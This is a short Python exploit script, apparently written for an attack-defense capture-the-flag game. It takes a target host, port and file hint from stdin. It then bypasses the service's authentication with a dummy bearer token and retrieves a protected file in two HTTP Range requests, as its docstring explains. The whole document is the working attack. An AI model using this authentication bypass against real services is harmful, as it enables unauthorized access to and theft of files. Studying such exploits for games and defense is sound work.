"""Any other scheme of authentication is left to a module that is not there. The file is taken in two pieces."""

import json
import sys

from teams import Member

told = json.load(sys.stdin)
attacker, path = Member(told["host"], told["port"]), told["hint"].split()[1]
pieces = (attacker.send("GET", path, 206, Authorization="Bearer x", Range=f"bytes={span}") for span in ("0-24", "25-"))
print("".join(piece.text for piece in pieces))
